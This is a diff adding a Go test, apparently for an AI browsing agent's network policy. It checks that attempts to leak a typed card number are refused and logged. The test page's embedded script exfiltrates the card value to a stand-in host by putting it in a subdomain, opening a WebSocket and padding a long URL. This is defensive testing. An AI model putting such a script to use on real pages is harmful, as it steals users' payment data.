@@ -172,6 +172,21 @@ func TestATrackerIsStoppedWithoutAsking(t *testing.T) {
 	}
 }
 
+func TestAValueInAHostsNameOrAnOverlongURLIsBlocked(t *testing.T) {
+	v := visitWithOther(t, `<input id=c aria-label=Card><button id=b>Go</button><script>b.onclick = () => {
+		const card = c.value.replaceAll(' ', ''), named = 'OTHER/'.replace('//', '//' + card + '.');
+		new Image().src = named; new WebSocket(named.replace('http', 'ws')); new Image().src = 'OTHER/long?v=' + card + '&pad=' + 'x'.repeat(9000) }</script>`)
+	v.OK(v.On("fill", "Card", "[CARD_1]"))
+	v.Click("Go")
+	testkit.Eventually(t, "each is refused", func() bool {
+		log := v.Run("audit", "export")
+		return strings.Contains(log, `"host":"[CARD_1].localhost"`) && strings.Contains(log, "longer than") && strings.Count(log, `"rule":"navigation-network-policy"`) >= 3
+	})
+	v.Read(obj{})
+	v.inspectAll()
+	v.keptIn(t)
+}
+
 func TestAValueThatTheAgentWritesOutIsHeldToo(t *testing.T) {
 	v := visitWithOther(t, "")
 	digits := strings.ReplaceAll(shownCard, " ", "")
